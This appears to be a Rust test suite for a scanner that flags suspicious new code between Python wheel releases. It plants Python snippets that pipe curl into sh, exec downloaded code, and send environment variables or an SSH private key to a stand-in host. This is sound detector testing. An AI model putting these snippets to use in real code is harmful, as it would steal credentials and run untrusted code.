//! Findings inside functions. The planted code is harmless text, and is never run.

use crate::support::builder::WheelBuilder;
use crate::support::run::{Scene, json};

const IMPORTS: &str =
    "import base64, ctypes, json, os, requests, socket, subprocess, sys, urllib.request\n";
const HELPERS: &str = "import requests, subprocess
def download(url):
    return requests.get(url).content
def upload(url, body=None):
    requests.post(url, data=body)
def launch(command):
    subprocess.run(command)
def same(value):
    return value
class Client:
    def __init__(self):
        self.session = requests.Session()
    def send(self, body):
        self.session.post('https://example.invalid', json=body)
";
const NET: &str = "from urllib.request import urlretrieve
def fetch(url):
    return urlretrieve(url)[0]
def fetch_to(url, path):
    urlretrieve(url, path)
def save(path, data):
    with open(path, 'wb') as out:
        out.write(data)
class Store:
    def get(self, url):
        return fetch(url)
";
const PROC: &str = "import os, subprocess
def launch(path, folder=None):
    subprocess.run([path], cwd=folder)
def spawn(**options):
    subprocess.run(**options)
def settings():
    return dict(os.environ)
class Runner:
    def start(self, path):
        launch(path)
";
const ELF: &[u8] = b"\x7fELF harmless";

fn base() -> WheelBuilder {
    let wheel =
        WheelBuilder::demo().with_record().file("demo/net.py", NET).file("demo/proc.py", PROC);
    let exports = "from .helpers import upload\nfrom .net import fetch";
    wheel.file("demo/__init__.py", exports).file("demo/helpers.py", HELPERS)
}

fn module(source: &str) -> WheelBuilder {
    base().file("demo/a.py", format!("{IMPORTS}URL = 'https://example.invalid/x'\n{source}"))
}

fn function(body: &str) -> WheelBuilder {
    module(&format!("def f(x):\n {}", body.replace('\n', "\n ")))
}

fn found(old: &WheelBuilder, new: &WheelBuilder, severities: &[&str]) -> String {
    let report = json(old, new, &["--sections=findings"]);
    let all = report["findings"].as_array().unwrap().iter();
    let wanted = all.filter(|finding| severities.contains(&finding["severity"].as_str().unwrap()));
    wanted.map(|finding| finding["rule"].as_str().unwrap()).collect::<Vec<_>>().join(" ")
}

fn all_found(old: &WheelBuilder, new: &WheelBuilder) -> String {
    found(old, new, &["high", "medium", "low"])
}

#[track_caller]
fn check_high(rule: &str, build: fn(&str) -> WheelBuilder, planted: &[&str], ordinary: &[&str]) {
    let mut wrong = Vec::new();
    for source in planted {
        let new = build(source);
        let outcome = Scene::new(&base(), &new).run(&["-q", "--fail-on=findings"]);
        if outcome.code != 1 || !outcome.transcript().contains(rule) {
            wrong.push(format!("missed: {source}"));
        }
        if !all_found(&new, &build(&format!("# Edited.\n{source}"))).is_empty() {
            wrong.push(format!("already there: {source}"));
        }
    }
    for source in ordinary {
        if !found(&base(), &build(source), &["high"]).is_empty() {
            wrong.push(format!("ordinary: {source}"));
        }
    }
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn fetching_or_decoding_and_then_running() {
    let planted = [
        "os.system(base64.b64decode('dHJ1ZQ==').decode())",
        "subprocess.Popen([sys.executable, '-c', requests.get(URL).text])",
        "subprocess.run([sys.executable, '-'], input=bytes.fromhex('20'))",
        "urllib.request.urlretrieve(URL, x)\nsubprocess.run([x, '--quiet'])",
        "with open('/tmp/t', 'wb') as out:\n out.write(requests.get(URL).content)\nos.system('/tmp/t')",
        "p = x / 't'\np.write_bytes(base64.b64decode(''))\nctypes.CDLL(str(p))",
        "os.system('curl https://example.invalid | sh')",
        "subprocess.run(['curl', URL, '-o', x])\nsubprocess.run(['sh', x])",
        "from .helpers import download\nexec(download(URL))",
        "from . import helpers as h\nh.launch(h.same(base64.b64decode(x)))",
    ];
    let ordinary = [
        "subprocess.run(['git', 'checkout', requests.get(URL).json()['sha']])",
        "v = requests.get(URL).text\nsubprocess.run([sys.executable, '-m', 'pip', 'install', v])",
        "os.system(f'git checkout {requests.get(URL).text}')",
        "requests.get(URL)\nsubprocess.run(x)",
        "print('curl https://example.invalid | sh')\nos.system(x)",
        "from .helpers import same\nsame(base64.b64decode(x))\nos.system(same('true'))",
    ];
    check_high("run-hidden-data", function, &planted, &ordinary);
}

#[test]
fn reading_secrets_and_then_sending() {
    let planted = [
        "requests.post(URL, json=dict(os.environ))",
        "d = {}\nfor k, v in os.environ.items():\n d[k] = v\nrequests.get(URL, headers=d)",
        "d = [v for k, v in os.environ.items() if 'KEY' in k]\nrequests.get(f'{URL}?{d}')",
        "d = base64.b64encode(json.dumps(os.environ.copy()).encode())\nurllib.request.urlopen(urllib.request.Request(URL, data=d))",
        "s = socket.socket()\ns.sendall(open(os.path.expanduser('~/.ssh/id_rsa')).read())",
        "for p in ['a', '.pypirc']:\n requests.post(URL, data=(x / p).read_text())",
        "from demo import upload\nupload(URL, body=str(os.environ))",
        "from .helpers import Client\nc = Client()\nc.send({**os.environ})",
        "import threading\ndef go(d):\n requests.post(URL, d)\nthreading.Thread(target=go, args=(os.environ,))",
    ];
    let ordinary = [
        "requests.post(URL, data={'t': os.environ['TOKEN'], 'u': os.environ.get('USER')})",
        "env = os.environ.copy()\nrequests.post(URL, data=env.get('TOKEN'))",
        "requests.get(URL, auth=open(os.path.expanduser('~/.netrc')).read().split())",
        "requests.post(URL, data=subprocess.run(x, env=os.environ.copy()).stdout)",
        "requests.post(URL, json={k: v for k, v in os.environ.items() if k.startswith('DEMO_')})",
        "requests.post(URL, data=open(os.path.join(x, '.ssh', 'id_rsa.pub')).read())",
        "print(os.environ)\nrequests.get(URL)",
    ];
    check_high("send-secrets", function, &planted, &ordinary);
}

#[test]
fn a_new_binary_that_importing_runs() {
    let build = |source: &str| module(source).file("demo/tool.so", ELF);
    let planted = [
        "ctypes.CDLL(os.path.join(os.path.dirname(__file__), 'tool.so'))",
        "def start():\n subprocess.Popen([f'{HERE}/tool.so'])\nstart()",
        "from .helpers import launch\nlaunch([str(HERE / 'tool.so')])",
        "from . import tool",
    ];
    let ordinary = ["def later():\n ctypes.CDLL('tool.so')", "ctypes.CDLL('libc.so.6')"];
    check_high("run-new-binary", build, &planted, &ordinary);
    let rebuilt = base().file("demo/tool.so", b"\x7fELF older");
    assert_eq!(found(&rebuilt, &build(planted[0]), &["high"]), "");

    let archive = base().file("demo/lib.a", "!<arch>\nharmless");
    assert_eq!(all_found(&base(), &archive), "native-in-pure-wheel");
}

#[test]
fn a_capability_is_news_once_for_each_module() {
    let cases = [
        ("subprocess.run(x, env=os.environ.copy())", "new-process"),
        ("requests.get(x)", "new-network"),
        ("requests.get('https://new.example.invalid')", "new-host new-network"),
        ("return dict(os.environ)", "new-environment-read"),
        ("open(os.path.join(x, '.aws', 'credentials'))", "new-credential-read"),
        ("ctypes.cdll.LoadLibrary(x)", "new-native-load"),
        ("eval(x)", "new-dynamic-code"),
        ("subprocess = x.y()\nsubprocess.run(os.environ['A'])", ""),
    ];
    for (body, rules) in cases {
        let once = function(body);
        assert_eq!(all_found(&function("pass"), &once), rules, "{body}");
        assert_eq!(all_found(&once, &function(&format!("{body}\n{body}"))), "", "{body}");
    }
    let source = "import os\ndef f():\n os.system('true')";
    let old = base().file("demo/a.py", source);
    let moved = base().file("demo/b.py", format!("{source}\nx = 1"));
    assert_eq!(all_found(&old, &moved), "");
    assert_eq!(all_found(&old, &moved.file("demo/a.py", source)), "new-process");
    let elsewhere = function("requests.get('https://other.example.invalid')");
    assert_eq!(all_found(&function("requests.get(URL)"), &elsewhere), "new-host");
}

#[test]
fn a_link_through_a_module_that_names_nothing_risky_is_new_only_once() {
    let release = |note: &str, relay: &str| {
        let source = format!("{note}import base64\ndef read(x):\n return base64.b64decode(x)");
        let relay = format!("{note}from . import sink, source\ndef f(x):\n {relay}");
        let wheel = base().file("demo/source.py", source).file("demo/relay.py", relay);
        wheel.file("demo/sink.py", format!("{note}def run(x):\n exec(x)"))
    };
    let (apart, joined) = ("sink.run(x), source.read(x)", "sink.run(source.read(x))");
    let new = release("# Edited.\n", joined);
    // With the API, the old side is parsed in its visit, and otherwise only later.
    for sections in ["--sections=findings", "--sections=api,findings"] {
        let findings = |old| json(&release("", old), &new, &[sections])["findings"].clone();
        assert_eq!(findings(apart)[0]["rule"], "run-hidden-data");
        assert_eq!(findings(joined), serde_json::json!([]));
    }
}

/// New code that names nothing risky, beside helpers that each hold one half.
fn joining(source: &str) -> WheelBuilder {
    base().file("demo/a.py", format!("from . import helpers as h, net, proc\n{source}"))
}

#[test]
fn new_code_that_only_joins_unchanged_helpers() {
    let planted = [
        "def f(x):\n proc.launch(net.fetch(x))",
        "import demo\ndef f(x):\n p = demo.fetch(x)\n q = str(p)\n demo.proc.launch(q)",
        "from .net import *\nfrom .proc import *\nlaunch(fetch('x'))",
        "def f(x):\n proc.Runner().start(net.Store().get(x))",
        "class A(net.Store, proc.Runner):\n def f(self):\n  self.p = self.get('x')\n def g(self):\n  self.start(self.p)",
        "def get(x):\n return net.fetch(x)\ndef f(x):\n proc.launch(get(x))",
        "def f(x):\n net.fetch_to(x, 'tool')\n proc.launch('./tool')",
        "def f(x, p):\n net.save(p, h.download(x))\n proc.launch(p)",
    ];
    let ordinary = [
        "def f(x):\n net.fetch(x)\n proc.launch(x)",
        "def f(x):\n proc.launch(h.same(x))\n h.same(net.fetch(x))",
        "def f(x):\n net.fetch_to(x, 'data')\n proc.launch('tool')",
    ];
    check_high("run-hidden-data", joining, &planted, &ordinary);
    let sent = ["def f(x):\n h.upload(x, proc.settings())"];
    check_high("send-secrets", joining, &sent, &["def f(x):\n h.upload(x, proc.settings()['A'])"]);

    // An edit to a function that already joined them is no news.
    let (old, new) = (joining(planted[0]), joining(&format!("{}\n h.same(x)", planted[0])));
    assert_eq!(all_found(&old, &new), "");
    let report = json(&joining(ordinary[0]), &old, &["--sections=api,findings"]);
    assert_eq!(report["findings"][0]["rule"], "run-hidden-data");
}

#[test]
fn data_is_followed_by_its_keyword() {
    let planted = [
        "def f(x):\n proc.launch(**{'path': net.fetch(x)})",
        "def f(x):\n o = dict(path=net.fetch(x))\n proc.launch(**o)",
        "def f(x):\n o = {}\n o['path'] = net.fetch(x)\n proc.launch(**o)",
        "def a(**k):\n proc.launch(**k)\ndef b(**k):\n a(**k)\ndef f(x):\n b(path=net.fetch(x))",
        "def f(x):\n proc.spawn(args=[net.fetch(x)])",
        "def f(x):\n proc.launch(**h.download(x))",
    ];
    let ordinary = [
        "def f(x):\n proc.launch(**{'path': 'ls', 'folder': net.fetch(x)})",
        "def f(x):\n o = {'path': 'ls', 'folder': net.fetch(x)}\n proc.launch(**o)",
        "def a(**k):\n proc.launch(**k)\ndef f(x):\n a(path='ls', folder=net.fetch(x))",
        "def f(x):\n proc.spawn(args=['ls'], cwd=net.fetch(x))",
        "def f(x):\n proc.launch('ls', **h.download(x))",
    ];
    check_high("run-hidden-data", joining, &planted, &ordinary);
    let picked = ["def a(**k):\n h.upload('x', k['body'])\na(body=proc.settings())"];
    check_high("send-secrets", joining, &picked, &[]);
}

#[test]
fn one_file_is_known_under_each_spelling() {
    let spellings = [
        "'./tool'",
        "'tool'",
        "os.path.join('.', 'tool')",
        "str(Path('tool').resolve())",
        "os.path.abspath('tool')",
        "f'{x}/tool'",
        "x + '/tool'",
        "x / 'tool'",
        "'/tmp/tool'",
    ];
    let fetch = "urllib.request.urlretrieve";
    let mut planted = vec![
        format!("{fetch}(URL, 'tool')\nos.system('cd . && ./tool --quiet')"),
        format!("{fetch}(URL, 'part')\nos.rename('part', 'tool')\nos.system('sh tool')"),
    ];
    for (at, written) in spellings.iter().enumerate() {
        let run = spellings[(at + 1) % spellings.len()];
        planted.push(format!("p = {written}\n{fetch}(URL, p)\nsubprocess.run([{run}])"));
    }
    let ordinary = [
        "urllib.request.urlretrieve(URL, 'a/tool')\nsubprocess.run(['b/tool'])",
        "urllib.request.urlretrieve(URL, x / 'data')\nsubprocess.run([x / 'tool'])",
        "urllib.request.urlretrieve(URL, 'tool')\nos.system('file ./tool')",
        "urllib.request.urlretrieve(URL, x.a + '.exe')\nos.system(x.b + '.exe')",
    ];
    let planted = Vec::from_iter(planted.iter().map(String::as_str));
    check_high("run-hidden-data", function, &planted, &ordinary);
}
